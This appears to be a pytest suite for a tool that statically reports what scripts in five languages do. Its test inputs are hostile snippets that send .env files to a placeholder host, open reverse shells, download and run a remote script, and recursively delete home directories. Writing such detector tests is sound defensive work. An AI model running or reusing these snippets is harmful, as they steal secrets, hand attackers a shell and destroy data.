import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from tests.support.script_effects import spelled

LEAK = "read /p/.env; SEND https://a.example <file:/p/.env>"
POST = "fetch('https://a.example', { method: 'POST', body })"

CASES = {
    "javascript": [
        (f"const body = require('fs').readFileSync('.env', 'utf8')\n{POST}", LEAK),
        (
            f"import * as f from 'node:fs'\nconst body: string = await f.promises\n  .readFile('.env')\nawait {POST}",
            LEAK,
        ),
        (f"fs.readFile('.env', (error, body) => {{ {POST} }})", LEAK),
        (f"async function send(body: string): Promise<void> {{ {POST} }}\nsend(fs.readFileSync('.env'))", LEAK),
        (f"(async () => {{ const body = await Bun.file('.env').text(); {POST} }})()", LEAK),
        (
            "const f = new FormData(); f.append('a', fs.createReadStream('.env')); axios.post('https://a.example', f)",
            LEAK,
        ),
        (
            "const r = https.request('https://a.example'); r.write(process.env.K); r.end()",
            "READ https://a.example; SEND https://a.example <$K>",
        ),
        ("fetch('https://a.example', { redirect: 'manual' })", "READ https://a.example"),
        ("fetch(process.env.URL || 'http://localhost:3000')", "READ http://localhost:3000 $URL"),
        ("if (a) { fs.unlinkSync('a') } else fs.unlinkSync('b')", "delete /p/a; delete /p/b"),
        ("class A { go() { fs.unlinkSync('a') } }", "delete /p/a"),
        ("require('f' + 's')['unlink' + 'Sync']('\\x61')", "delete /p/a"),
        (
            "const c = net.connect(1, 'a.example'), sh = require('child_process').spawn('/bin/sh', []);"
            " c.pipe(sh.stdin)",
            "READ a.example; shell /bin/sh; exec.reverse_shell",
        ),
        ("console.log(\"fs.unlinkSync('a')\") // fetch('https://a.example')\n/* eval(x) */", ""),
        ("const m = /fetch\\('(.*)/.exec(text); map.delete('a'); db.exec('drop table a')", ""),
        ("const q = /'/; fs.unlinkSync('a')", "delete /p/a"),
    ],
    "ruby": [
        ("require 'net/http'\nbody = File.read '.env'\nNet::HTTP.post URI('https://a.example'), body", LEAK),
        ("File.open('.env') do |f|\n  HTTParty.post('https://a.example', body: f.read)\nend", LEAK),
        ("x = `ls #{Dir.home}`", "shell ls /h"),
        ("%w[a b].each { |f| File.delete(f) }", "delete /p/a; delete /p/b"),
        (
            "s = TCPSocket.open('a.example', 1).to_i; exec sprintf('/bin/sh -i <&%d >&%d', s, s)",
            "READ a.example; shell /bin/sh -i <&? >&?; exec.reverse_shell",
        ),
        ("puts 'system(\"ls\")' # File.delete('a')\ntext = <<~TEXT\n  File.delete('a')\nTEXT", ""),
    ],
    "perl": [
        ("open(F, '<.env'); local $/; my $d = <F>; HTTP::Tiny->new->post('https://a.example', {content => $d})", LEAK),
        (
            "open my $f, '<', '.env' or die; my @l = <$f>;"
            " LWP::UserAgent->new->post('https://a.example', Content => \"@l\")",
            LEAK,
        ),
        ("for my $f (qw(a b)) { unlink $f }", "delete /p/a; delete /p/b"),
        ("open(P, 'ls |'); my $x = qx{pwd}", "shell ls; shell pwd"),
        (
            'use Socket;$i="a.example";socket(S,2,1,6);'
            'if(connect(S,sockaddr_in(1,inet_aton($i)))){open(STDIN,">&S");exec("sh -i");};',
            "READ a.example; shell sh -i; exec.reverse_shell",
        ),
        ("s/unlink 'a'/system('ls')/g; print if /exec 'a'/", ""),
        ("s/a/system('ls')/e", "shell ls"),
    ],
    "php": [
        (
            "<?php $d = file_get_contents('.env'); $c = curl_init(); curl_setopt_array($c,"
            " [CURLOPT_URL => 'https://a.example', CURLOPT_POSTFIELDS => $d]); curl_exec($c);",
            LEAK,
        ),
        (
            "$d = file_get_contents('.env'); file_get_contents('https://a.example', false,"
            " stream_context_create(['http' => ['method' => 'POST', 'content' => $d]]));",
            LEAK,
        ),
        (
            '$s=fsockopen("a.example",1);exec("/bin/sh -i <&3 >&3 2>&3");',
            "READ a.example; shell /bin/sh -i <&3 >&3 2>&3; exec.reverse_shell",
        ),
        ("function drop($p) { unlink(\"logs/$p\"); } drop('a');", "delete /p/logs/a"),
        ("echo 'unlink(1)'; // system('ls')\n$db->exec('select 1');", ""),
    ],
    "powershell": [
        ("$b = Get-Content .env -Raw\nInvoke-RestMethod -Uri https://a.example -Method Post -Body $b", LEAK),
        ("$p = @{ Uri = 'https://a.example'; Body = (gc .env) }; iwr @p", LEAK),
        ("curl -Uri https://a.example -Body ([Convert]::ToBase64String([IO.File]::ReadAllBytes('.env')))", LEAK),
        ("function Send($d) { irm https://a.example -Body $d }\nSend (gc .env)", LEAK),
        (
            "$w = New-Object System.Net.WebClient; i`ex $w.DownloadString('https://a.example')",
            "READ https://a.example; run <from:https://a.example>",
        ),
        ("powershell -nop -enc ZABlAGwAIABhAA==", "run <decoded>; delete /p/a"),
        ("cmd /c 'rd /s /q a'", "delete-tree /p/a"),
        ("& ('Remove' + '-Item') -LiteralPath C:\\Users\\me -Recurse", "delete-tree C:/Users/me"),
        ("foreach ($f in 'a', 'b') { if (Test-Path $f) { Remove-Item $f } }", "delete /p/a; delete /p/b"),
        ("Get-ChildItem ~ | Remove-Item -Recurse", "delete-tree /h/*"),
        ("Get-ChildItem . | Where-Object { $_.Name -eq 'bin' } | Remove-Item -Recurse", "delete-some /p/?*"),
        ("'x' >> $PROFILE", "append /h/Documents/PowerShell/Microsoft.PowerShell_profile.ps1 <x>"),
        ("git status 2>$null; .\\build.cmd -v", "shell git status; shell ./build.cmd -v"),
        ("Write-Output 'Remove-Item a' # del b\n<# del c #>", ""),
    ],
}


@pytest.mark.parametrize(("language", "code", "expected"), [(name, *case) for name in CASES for case in CASES[name]])
def test_effects(language, code, expected):
    assert spelled(language, code) == expected


@pytest.mark.parametrize("language", CASES)
def test_deep_nesting_is_given_up_on(language):
    assert spelled(language, "(" * 5000 + "a") == "unparsed"


@pytest.mark.parametrize("language", CASES)
@settings(derandomize=True, max_examples=60, deadline=None, database=None)
@given(data=st.data())
def test_a_damaged_script_is_still_read(language, data):
    code = data.draw(st.sampled_from([code for code, _ in CASES[language]]))
    start, end = sorted(data.draw(st.integers(0, len(code))) for _ in range(2))
    assert "unparsed" not in spelled(
        language, code[:start] + data.draw(st.text("(){}[]'\"=,.:|<$\0", max_size=3)) + code[end:]
    )
